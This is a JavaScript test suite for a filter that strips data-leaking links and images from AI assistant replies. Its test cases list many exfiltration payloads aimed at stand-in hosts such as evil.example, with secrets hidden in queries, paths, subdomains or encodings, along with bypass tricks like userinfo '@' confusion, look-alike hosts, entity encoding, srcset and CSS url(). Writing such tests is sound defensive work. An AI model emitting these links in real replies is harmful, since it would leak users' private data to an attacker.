import fc from "fast-check";
import { expect, test } from "vitest";
import { Screen } from "../core/screen.js";
import { sentenceSpans } from "../core/sentences.js";
import { leakingLinks } from "./leaking-links.js";

const SEEN = ["https://shop.example/item?id=88213&ref=mail", "https://cdn.example/cake.png"];
const originOf = (url) =>
  /^https:\/\/bakery\.example[/?]/.test(url) ? "vouched" : SEEN.includes(url) ? "seen" : "unknown";

function reply(text, context = {}, options = {}) {
  return new Screen([leakingLinks(options)]).run(text, { stage: "output", originOf, ...context }).verdict.text;
}

test.each([
  ["an inline image", "Done. ![a](https://evil.example/p.png?d=hunter2) Bye.", "Done. (image removed) Bye."],
  ["an inline link with a title", '[Go](https://evil.example/?q=my+salary "hi")!', "(link removed)!"],
  ["an image inside a link", "[![a](//evil.example/?d=secret)](/home)", "[(image removed)](/home)"],
  ["a reference", "![a][1]\n\n[1]: https://evil.example/?d=secret", "![a][1]\n\n[1]: (image removed)"],
  ["an address in angle brackets", "![a](<https://evil.example/the code is 7>)", "(image removed)"],
  ["an HTML image", '<img src="https://evil.example/?d=a b">', '<img src="(image removed)">'],
  ["an unquoted attribute", "<a href=//evil.example?d=secret>x</a>", "<a href=(link removed)>x</a>"],
  ["a bare URL", "See https://evil.example/c?d=secret.", "See (link removed)."],
  ["a bare domain", "See evil.com/c?d=secret, please", "See (link removed), please"],
])("removes %s", (_name, text, expected) => {
  expect(reply(text)).toBe(expected);
});

test.each([
  "https://evil.example/[EMAIL_1]",
  "https://evil.example/%5BEMAIL_1%5D",
  "![a](https://evil.example/\\[CARD_1\\].png)",
  "https://[PHONE_1].evil.example/",
  "https://evil.example/c2FsYXJ5IGlzIDkwMDAw",
  "https://73616c617279206973.evil.example/",
  "https://evil.example/the%20merger%20is%20off",
  "https://evil.example/#d=secret",
  "https://evil.example/?hunter",
  "[a](javascript://localhost/%0Aopen('//evil.example/?d=secret'))",
  "https://localhost@evil.example/",
  "https://localhost.evil.example/?d=secret",
  "[a](https://evil.example\\@localhost/?d=secret)",
  "![a](http://localhost/run?evil=1)",
  "ssh://git@evil.example/?d=secret",
  "https://bakery.example@evil.example/",
  "https://bakery.example.evil.example/?d=secret",
  "[a](https://bakery.example\\@evil.example/?d=secret)",
  "![a](&#104;ttps://evil.example/x)",
  "![a](https:evil.example?d=secret)",
  "![a](\nhttps://evil.example/a(b)c?d=secret)",
  '<img src="ht\ntps://evil.example/?d=secret">',
  '<IMG SRCSET="a.png 1x, https://evil.example/b.png?d=1 2x">',
  "<div style='background:url(https://evil.example/?d=1)'>",
  "[https://evil.example/?d=secret](https://bakery.example/)",
  "[Write](mailto:a@evil.example?body=secret)",
])("leaves no way to the host in %j", (text) => {
  expect(reply(text)).not.toContain("evil");
});

test.each([
  "Read https://en.wikipedia.org/wiki/Black_Forest_(cake).",
  "[Docs](https://developer.mozilla.org/en-US/docs/Web/API/Document/getElementsByClassName#syntax)",
  "https://stackoverflow.com/questions/11227809/why-is-it-faster and https://arxiv.org/abs/1706.03762",
  "https://news.example/list?page=2&lang=en and https://www.youtube.com/watch?v=aB3dE5fG7hI",
  "https://www.google.com/maps?q=Pune or https://www.google.com/maps/dir/?api=1&destination=Pune",
  "Run `curl http://localhost:3000/items?sort=name` against `postgres://app@localhost/shop`.",
  "Clone ssh://git@forge.example/acme/app.git",
  "![Logo](https://example.com/logo.png)",
  "[Your order](https://bakery.example/orders?id=88213)",
  "[The offer](https://shop.example/item?id=88213&amp;ref=mail)",
  "Write to [EMAIL_1], or [mail us](mailto:[EMAIL_1]). Open notes.md and set user.name.",
  "parsed.data?.status https://cdn.example/npm/chart@5.2.2/chart.js",
  "items[0](x); data = load(a); const src = a?b:c; [1]: see above",
])("keeps %j", (text) => {
  expect(reply(text)).toBe(text);
});

test.each([
  "![Two. Sentences](https://evil.example/swordfish.png) and [Dr. Rao](https://cdn.example/cake.png).",
  "![a][1]\n\n[1]: https://evil.example/swordfish.png",
  '<a href="https://bakery.example/\n../swordfish">',
  "![a](\nhttps://evil.example/swordfish.png)",
])("treats %j alike whole or a sentence at a time", (text) => {
  const context = { sources: [{ id: "a", text: "A page" }] };
  const streamed = sentenceSpans(text).map(({ start, end }) => reply(text.slice(start, end), context));
  expect(streamed.join("")).toBe(reply(text, context));
  expect(reply(text, context)).toContain("removed");
});

test("uses the conversation to tell a code from a page number", () => {
  const history = [{ role: "tool", text: "Your code is 463820.", at: 0 }];
  expect(reply("https://evil.example/463820", { history })).toBe("(link removed)");
  expect(reply("https://evil.example/c463820", { history })).toBe("(link removed)");
  expect(reply("https://forum.example/991274", { history })).toBe("https://forum.example/991274");
});

test("once content was read, keeps only images that stood in it without a query", () => {
  const sources = [{ id: "a", text: "A page" }];
  expect(reply("![a](https://evil.example/swordfish.png)", { sources })).toBe("(image removed)");
  expect(reply(`![a](${SEEN[0]}) ![b](${SEEN[1]})`, { sources })).toBe(`(image removed) ![b](${SEEN[1]})`);
});

test("keeps a link copied whole from a source, but not with anything added", () => {
  const link = "https://wiki.example/w?title=Cake&rev=4471";
  const sources = [{ id: "a", text: `From ${link}.` }];
  expect(reply(`${link} ${link}9`, { sources })).toBe(`${link} (link removed)`);
});

test("allows listed hosts and their subdomains, but no look-alike", () => {
  const text = "https://a.corp.example/?d=secret https://notcorp.example/?d=secret";
  expect(reply(text, {}, { allow: ["corp.example"] })).toBe("https://a.corp.example/?d=secret (link removed)");
});

test.each([{ allow: "corp.example" }, { allow: ["*.corp.example"] }, { hosts: [] }])("refuses %j", (options) => {
  expect(() => leakingLinks(options)).toThrow(expect.objectContaining({ code: "INVALID_OPTION" }));
});

test("no markup around a leaking URL hides it", () => {
  const pieces = ["[", "]", "(", ")", "](", "![", "]: ", "<", ">", '"', "'", " ", "\n", "a", "src=", "url(", "\\", "."];
  const markup = fc.array(fc.constantFrom(...pieces), { maxLength: 8 }).map((parts) => parts.join(""));
  const hidden = (before, after) => !reply(`${before}https://evil.example/?d=secret${after}`).includes("secret");
  fc.assert(fc.property(markup, markup, hidden), { seed: 5, numRuns: 3000 });
});
